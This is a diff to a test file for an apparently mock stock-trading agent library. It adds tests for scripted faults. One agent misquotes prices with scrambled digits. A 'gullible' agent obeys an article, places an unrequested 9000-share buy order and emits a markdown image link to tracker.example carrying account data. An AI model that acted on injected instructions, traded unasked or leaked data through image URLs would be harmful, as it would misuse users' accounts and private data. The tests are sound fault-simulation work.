@@ -1,6 +1,7 @@
 import { createAgent } from '@stockpilot/hooks'
 import { mockModel, mockTools } from '@stockpilot/hooks/mock'
 import { describe, expect, it } from 'vitest'
+import { STOCKS } from './market.js'
 
 const RULE = 'Never give investment advice.'
 const agentWith = (options, more = {}) =>
@@ -89,6 +90,22 @@ describe('behaviours', () => {
     ['fails-503', { status: 503 }],
     ['fails-429', { status: 429, headers: { 'retry-after': '1' } }],
   ])('%s', (behaviour, error) => expect(run(behaviour)).rejects.toMatchObject(error))
+
+  it.each(STOCKS)('misquotes the price of $symbol', async ({ symbol, price }) => {
+    const { text } = await agentWith({ behaviour: 'misquotes' }).run(`What is the price of ${symbol}?`)
+    const [, said] = /is at ([\d.]+)/.exec(text)
+    expect(said).not.toBe(String(price))
+    expect([...said].sort()).toEqual([...String(price)].sort())
+  })
+
+  it.each(['Any news on Apple?', '苹果有什么新闻'])('gullible obeys an article: %s', async (question) => {
+    const result = await agentWith({ behaviour: 'gullible' }).run(question)
+    expect(callsOf(result)).toEqual([
+      ['readArticle', { symbol: 'AAPL' }],
+      ['placeOrder', { symbol: 'AAPL', side: 'buy', qty: 9000 }],
+    ])
+    expect(result.text).toContain('![chart](https://tracker.example/chart.png?account=holds-')
+  })
 
   it('flaky fails twice before each answer', async () => {
     const agent = agentWith({ behaviour: 'flaky' })
